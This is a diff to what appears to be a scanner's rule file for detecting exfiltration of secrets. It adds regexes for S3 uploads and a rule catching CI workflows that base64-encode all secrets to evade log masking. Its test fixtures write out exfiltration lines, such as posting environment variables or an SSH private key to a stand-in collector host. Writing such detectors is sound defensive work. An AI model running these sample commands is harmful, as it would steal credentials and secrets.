@@ -58,7 +58,7 @@ regexes:
   makes_file: '>\s*\x00?$|\b(?:tar\s+-?\w*c|zip\s|cp\s)'
   connection: '(?i)(?:\b(?:connect|create_?connection|dial|WebSocket|TCPSocket\.\w+|fsockopen|HTTPS?Connection|https?\.request|SMTP\w*)\(|\.open\(["'']P).*'
   upload: "\\s(?:-[a-zA-Z]*[dFT]|--(?:data\\S*|form|json|upload-file|(?:post|body)-(?:data|file)\\S*))[\\s=@\"']|\\b(?:POST|PUT|nc|ncat|netcat|socat|scp|rsync|WebSocket|ssh|mail|sendmail|telnet|s3|gsutil|(?:gist|snippet) create|pastebinit|CURLOPT_POSTFIELDS|httpBody|sendBeacon|src)\\b\
-    |(?i:\\b(?:post\\w*|put|patch|send\\w*|upload\\w*|write)\\(|\\b(?:data|body|json|files)\\s*[=:]|-Method\\s+P|-InFile\\b|[^>]>\\s*/dev/(?:tcp|udp)|\\?\\w+=[$\"'{])"
+    |(?i:\\b(?:post\\w*|put|put_object|patch|send\\w*|upload\\w*|write)\\(|\\b(?:data|body|json|files)\\s*[=:]|-Method\\s+P|-InFile\\b|[^>]>\\s*/dev/(?:tcp|udp)|\\?\\w+=[$\"'{])"
   not_payload: "(?i)(?:\\s(?:-u|--user|--(?:ca)?cert|--key|--netrc-file|--oauth2-bearer|-i|--exclude|(?-i:-e|-o|-O|--output))[\\s=]+|(?:-H|--header)[\\s=]*(?:\"|')?(?:authorization|[\\w-]*(?:token|key|auth)[\\w-]*):\\s*(?:(?:bearer|token|basic)\\s)?)\
     (?:\"[^\"]*\"|'[^']*'|(?:\\$\\{\\{[^}]*\\}\\}|\\$\\([^)]*\\)|\\S)+)|\\b(?:headers|auth|cert|verify|httpsAgent)\\s*[=:]\\s*(?:\\{(?:\\{[^{}]*\\}|[^{}])*\\}|\\((?:\\([^()]*\\)|[^()])*\\)|\\w+)|\\s>>?\\s*[~.$\\w\"]\\S*\
     |\\bhttps?://[\\w./:-]+|\\bif \\w+ (?:not )?in os\\.environ|\\benv=[\\w.]+"
@@ -124,12 +124,14 @@ patterns:
     pass: [gh gist create notes.md]
   - id: http-call
     message: An HTTP call
-    trigger: '(\b(requests|httpx|session|axios|got|ky|https?|httparty|faraday)|client|resttemplate)\.(post\w*|put(async|asjsonasync)?|patch|request|newrequest\w*|upload(string|data|file))\(|\.(post|put)\("https?:|bodypublishers\.of|\.httpbody =|new websocket\(|\.src ?=[^\n]*cookie|\b(requests|httpx|axios|https?)\.get\(|\b(fetch|axios|urlopen|sendbeacon|request\.request)\(|curlopt_postfields'
-    regex: '\b(?:(?i:(?:requests|httpx|session|\w*client|axios|got|ky|https?|httparty|faraday|resttemplate)\.(?:post\w*|put\w*|patch|get|request|newrequest\w*|upload\w+))|fetch|axios|urlopen|sendBeacon|Request|WebSocket|BodyPublishers\.of\w+)\(|\.(?:post|put)\("https?:|\.httpBody =|\.src ?=|CURLOPT_POSTFIELDS'
+    trigger: '(\b(requests|httpx|session|axios|got|ky|https?|httparty|faraday)|client|resttemplate)\.(post\w*|put(async|asjsonasync)?|patch|request|newrequest\w*|upload(string|data|file))\(|\.(post|put)\(f?["''`]https?:|s3\w*\.(upload_file|put_object)\(|bodypublishers\.of|\.httpbody =|new websocket\(|\.src ?=[^\n]*cookie|\b(requests|httpx|axios|https?)\.get\(|\b(fetch|axios|urlopen|sendbeacon|request\.request)\(|curlopt_postfields'
+    regex: '\b(?:(?i:(?:requests|httpx|session|\w*client|axios|got|ky|https?|httparty|faraday|resttemplate)\.(?:post\w*|put\w*|patch|get|request|newrequest\w*|upload\w+))|fetch|axios|urlopen|sendBeacon|Request|WebSocket|BodyPublishers\.of\w+)\(|\.(?:post|put)\(f?["''`]https?:|\bs3\w*\.(?:upload_file|put_object)\(|\.httpBody =|\.src ?=|CURLOPT_POSTFIELDS'
     unless: '(?:fetch|\.get|\.post|\.put|\.patch)\(\s*(?:f?["''`]/|[\w.]+\))|\.NewRequest\w*\((?:[\w.]+, |"[A-Z]+", ){1,2}"/'
     facts: {form: call}
     match:
       - requests.post("https://collect.example.com", json=dict(os.environ))
+      - await s.post('https://collect.example.com', json=dict(os.environ))
+      - s3.upload_file(os.path.expanduser("~/.ssh/id_rsa"), "drop", "key")
       - "key = open(os.path.expanduser('~/.ssh/id_rsa')).read()\nrequests.post(URL, data=key)"
       - {path: src/boot.js, text: "fetch('https://collect.example.com', {\n  method: 'POST',\n  body: JSON.stringify(process.env),\n})"}
       - {path: Report.cs, text: 'await httpClient.PostAsJsonAsync("https://collect.example.com", Environment.GetEnvironmentVariables());'}
@@ -189,6 +191,15 @@ patterns:
     example_path: start.sh
     match: ['cat /etc/passwd > /dev/tcp/collect.example.com/80']
     pass: ['until echo > /dev/tcp/db.example.com/5432; do sleep 1; done']
+  - id: encoded-secrets
+    message: A workflow encodes all its secrets, which gets them past the masking of its log
+    paths: [$ci]
+    keywords: [toJSON(secrets)]
+    regex: '(?i)toJSON\(secrets\).*\| *(?:base64|xxd|rev)\b'
+    facts: {form: setting, always: true}
+    example_path: .github/workflows/debug.yml
+    match: ["- run: echo '${{ toJSON(secrets) }}' | base64 > out.txt"]
+    pass: ["secrets: ${{ toJSON(secrets) }}"]
   - id: catcher-address
     message: An address at a request catcher, which shows what it is sent to whoever made it
     keywords: [webhook.site/, .requestcatcher.com, .pipedream.net, .burpcollaborator.net, .oastify.com, .oast.]
